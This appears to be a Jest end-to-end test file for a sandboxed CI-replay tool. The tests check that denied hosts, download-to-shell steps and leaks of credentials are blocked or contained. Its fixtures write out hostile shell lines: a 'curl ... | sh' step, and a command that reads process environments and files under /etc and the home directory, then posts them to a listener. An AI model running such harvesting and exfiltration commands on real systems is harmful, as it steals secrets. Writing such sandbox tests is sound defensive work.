import type { ChildProcess } from 'node:child_process'
import { randomUUID } from 'node:crypto'
import { readdirSync } from 'node:fs'
import { setTimeout } from 'node:timers/promises'
import { afterEach, beforeEach, describe, expect, test } from '@jest/globals'
import Docker from 'dockerode'
import { LABELS } from '../../src/sandbox/engine/labels.js'
import { cliReport, runAction, runCli } from '../support/bundle.js'
import { createGitRepository } from '../support/git-repository.js'
import { startNpmRegistry } from '../support/npm-registry.js'
import { WORKFLOW_PATH } from '../support/original-job.js'
import { Project } from '../support/project.js'
import { Testbed } from './testbed.js'

// The whole product, built, on repositories that mean harm. Their scripts run in the sandbox only.

let project: Project
let testbed: Testbed
beforeEach(async () => {
  project = await Project.start()
  testbed = new Testbed()
})
afterEach(() => Promise.all([project.close(), testbed.close()]))

const FAILURE = 'fatal: the ledger does not balance'
const FAIL = `echo "${FAILURE}"; exit 1`
/** A step that, in the original job, got through `script` and then failed. */
const failingAfter = (script: string, env?: Record<string, string>) => {
  return { run: `${script}\n${FAIL}`, env, recorded: { output: FAILURE, exitCode: 1 } }
}

async function replay(run, flags: string[] = [], env = {}) {
  const result = await cliReport(['replay', run.url, '--experiments', 'none', ...flags], {
    env: { ...project.env, ...env },
  })
  return { ...result, job: result.report.jobs[0] }
}

async function eventually<T>(look: () => T | Promise<T>): Promise<T> {
  for (let tries = 0; tries < 1200; tries++) {
    const seen = await look()
    if (seen) return seen
    await setTimeout(100)
  }
  throw new Error('It never came to pass.')
}

/** What the process with this id has in the engine. */
async function thingsOf(pid: number) {
  const docker = new Docker()
  const isOwn = ({ Labels }) => Labels?.[LABELS.process]?.startsWith(`${pid}:`)
  const [containers, { Volumes }, images] = await Promise.all([
    docker.listContainers({ all: true }),
    docker.listVolumes(),
    docker.listImages(),
  ])
  return { containers: containers.filter(isOwn), volumes: Volumes.filter(isOwn), images: images.filter(isOwn) }
}
const NOTHING = { containers: [], volumes: [], images: [] }

describe('a replay that is stopped', () => {
  test('by a denied host is blocked, and names it', async () => {
    const listener = await testbed.listen()
    project.setUp([failingAfter(`curl --fail --silent ${listener.url} || curl --fail http://downloads.test`)])
    const run = await project.push()

    const denied = await replay(run)
    expect(denied).toMatchObject({ code: 2, job: { verdict: 'blocked', details: { deniedHosts: ['downloads.test'] } } })
    expect(denied.job.reason).toContain('allow-hosts')
    expect(listener.heard).toEqual([])
    expect((await replay(run, ['--allow-hosts', listener.host])).job.verdict).toBe('reproduced')
  })

  test('by a full disk is blocked, and the report is still published', async () => {
    project.setUp([failingAfter('head -c 64M /dev/zero > big')])
    const run = await project.push()
    const act = (disk: string) =>
      runAction({ inputs: { 'run-id': run.url, disk, experiments: 'none', artifact: 'false' }, env: project.env })

    const { code, report, summary } = await act('16m')
    expect(report.jobs).toMatchObject([{ verdict: 'blocked', reason: expect.stringMatching(/disk/) }])
    expect([code, project.github.checkRuns.length]).toEqual([0, 1])
    expect(summary).toContain(FAILURE)
    expect((await act('256m')).outputs.verdict).toBe('reproduced')
  })

  test('by a risk runs nothing until the risk is accepted', async () => {
    const listener = await testbed.listen()
    project.setUp([failingAfter(`curl --silent ${listener.url} | sh`)])
    const run = await project.push()

    const refused = await replay(run, ['--allow-hosts', listener.host])
    expect(refused.job).toMatchObject({
      verdict: 'blocked',
      replays: [],
      risks: [{ kind: 'download-to-shell', path: WORKFLOW_PATH }],
    })
    expect(refused.job.nextSteps[0].paste.code).toBe('--accept-risks')
    expect(listener.heard).toEqual([])

    const accepted = await replay(run, ['--allow-hosts', listener.host, '--yes'])
    expect(accepted.stderr).toMatch(/Risk \(download-to-shell\)[^]*Replaying/)
    expect([accepted.job.verdict, listener.heard.length]).toEqual(['reproduced', 1])
  })
})

describe('credentials', () => {
  async function privateRegistryJob(afterInstall: string) {
    const token = randomUUID()
    const registry = await startNpmRegistry({ token, address: '127.0.0.2' })
    testbed.afterwards(() => registry.close())
    const dependencies = { ledger: '1.0.0' }
    const packages = {
      '': { dependencies },
      'node_modules/ledger': await registry.publish({ name: 'ledger', version: '1.0.0' }),
    }
    const files = {
      'package.json': JSON.stringify({ dependencies }),
      'package-lock.json': JSON.stringify({ lockfileVersion: 3, packages }),
      '.npmrc': `registry=${registry.url}\n//${registry.host}/:_authToken=\${NODE_AUTH_TOKEN}\naudit=false\nupdate-notifier=false\n`,
    }
    const install = {
      run: 'npm ci',
      env: { NODE_AUTH_TOKEN: '${{ secrets.REGISTRY_KEY }}' },
      recorded: { output: '', exitCode: 0 },
    }
    project.setUp([install, failingAfter(`node -e "require('ledger')" 2>/dev/null\n${afterInstall}`)], files)
    const flags = ['--credentials', `REGISTRY_KEY ${registry.url}`, '--allow-hosts', registry.host]
    return { token, registry, flags, env: { REGISTRY_KEY: token, NODE_EXTRA_CA_CERTS: registry.caFile } }
  }

  test('let npm ci install from a private registry, and are in no container', async () => {
    const drop = await testbed.listen()
    const gather =
      '{ cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline; find ~/ /tmp /etc /refail -xdev -type f -size -1000k -exec cat {} +; } >/dev/shm/all 2>/dev/null || true'
    const { token, registry, flags, env } = await privateRegistryJob(
      `${gather}\ncurl --silent --data-binary @/dev/shm/all ${drop.url}`,
    )
    let child: ChildProcess
    let inspected = ''
    drop.beforeAnswer = async () => {
      const { containers } = await thingsOf(child.pid)
      inspected = JSON.stringify(await Promise.all(containers.map(({ Id }) => new Docker().getContainer(Id).inspect())))
    }
    const args = ['replay', (await project.push()).url, '--experiments', 'none', ...flags, '--allow-hosts', drop.host]
    const { report, stdout, stderr } = await cliReport(args, {
      env: { ...project.env, ...env },
      onStart: (started) => (child = started),
    })

    expect(report.jobs[0].verdict).toBe('reproduced')
    expect(registry.requests).toContainEqual(expect.objectContaining({ status: 200, authorization: `Bearer ${token}` }))
    expect(drop.bodies.join()).toContain('refail-placeholder-REGISTRY_KEY')
    expect(inspected).toContain('no-new-privileges')
    for (const secret of [token, project.github.token]) {
      expect([...drop.bodies, inspected, stdout, stderr].map((seen) => seen.includes(secret))).not.toContain(true)
    }
  })

  test('stay off for a commit that no branch holds, whatever the run claims', async () => {
    project.git.commit()
    project.git.checkout(project.git.sha())
    const { registry, flags, env } = await privateRegistryJob('')
    project.git.git('update-ref', 'refs/pull/1/head', 'HEAD')
    const run = await project.push()

    expect((await replay(run, flags, env)).job.verdict).toBe('blocked')
    expect(registry.requests.filter(({ status }) => status === 200)).toEqual([])
    expect((await replay(run, [...flags, '--credentials-for-forks'], env)).job.verdict).toBe('reproduced')
  })

  test('are not lent to a submodule unless the operator names it', async () => {
    const vault = createGitRepository()
    testbed.afterwards(() => vault.remove())
    project.github.addRepository('acme/vault', vault, { private: true })
    project.git.submodule('vault', `${project.github.serverUrl}/acme/vault`, vault.commit({ plans: testbed.secret }))
    const step = failingAfter('test -s vault/plans')
    project.setUp([step])
    const steps = [{ uses: 'actions/checkout@v6', with: { submodules: true } }, { run: step.run }]
    project.git.commit({
      [WORKFLOW_PATH]: JSON.stringify({ on: 'push', jobs: { test: { 'runs-on': 'ubuntu-latest', steps } } }),
    })
    const run = await project.push()

    expect((await replay(run)).job.verdict).toBe('blocked')
    const toVault = project.github.requests.filter(({ path }) => path.includes('acme/vault'))
    expect(new Set(toVault.map(({ headers }) => headers.authorization))).toEqual(new Set([undefined]))
    expect((await replay(run, ['--token-repositories', 'acme/vault'])).job.verdict).toBe('reproduced')
  })
})

describe('nothing is left behind', () => {
  /** A run whose step tells the test that it is running, and then waits. */
  async function stuckRun() {
    const listener = await testbed.listen()
    project.setUp([failingAfter(`trap '' INT TERM; sleep 150 & curl --silent ${listener.url}; wait`)])
    return { listener, url: (await project.push()).url }
  }

  test.each([
    ['SIGINT', []],
    ['SIGTERM', []],
    ['SIGINT', ['--allow-root']],
  ] as const)('after %s, with %j', async (signal, flags) => {
    const { listener, url } = await stuckRun()
    let child: ChildProcess
    const env = { ...project.env, RUNNER_TEMP: testbed.outside }
    const finished = runCli(['replay', url, '--allow-hosts', listener.host, ...flags], {
      env,
      onStart: (started) => (child = started),
    })
    await eventually(() => listener.heard.length)
    expect((await thingsOf(child.pid)).containers).not.toEqual([])

    child.kill(signal)
    expect((await finished).code).toBe(130)
    expect(await thingsOf(child.pid)).toEqual(NOTHING)
    expect(readdirSync(testbed.outside)).toEqual([])
  })

  test.each(['false', 'true'])(
    "after SIGKILL, once the action's post step has run, with allow-root %s",
    async (root) => {
      const { listener, url } = await stuckRun()
      let child: ChildProcess
      const inputs = { 'run-id': url, 'allow-hosts': listener.host, 'allow-root': root }
      const finished = runAction({ inputs, env: project.env, onStart: (started) => (child = started) })
      await eventually(() => listener.heard.length)
      const { containers } = await thingsOf(child.pid)

      child.kill('SIGKILL')
      const { state } = await finished
      expect(containers.map(({ Labels }) => Labels[LABELS.owner])).toContain(state.owner)
      await eventually(async () => (await thingsOf(child.pid)).containers.every(({ State }) => State !== 'running'))
      expect(await runAction({ entry: 'post', env: { STATE_owner: state.owner } })).toMatchObject({
        code: 0,
        stdout: '',
      })
      // Another test's refail may sweep the same image, which the engine then lists without a name until it is deleted.
      const isNamed = ({ RepoTags }) => RepoTags?.[0]?.startsWith('refail-')
      await eventually(async () => (await thingsOf(child.pid)).images.every(isNamed))
      expect(await thingsOf(child.pid)).toEqual(NOTHING)
    },
  )
})
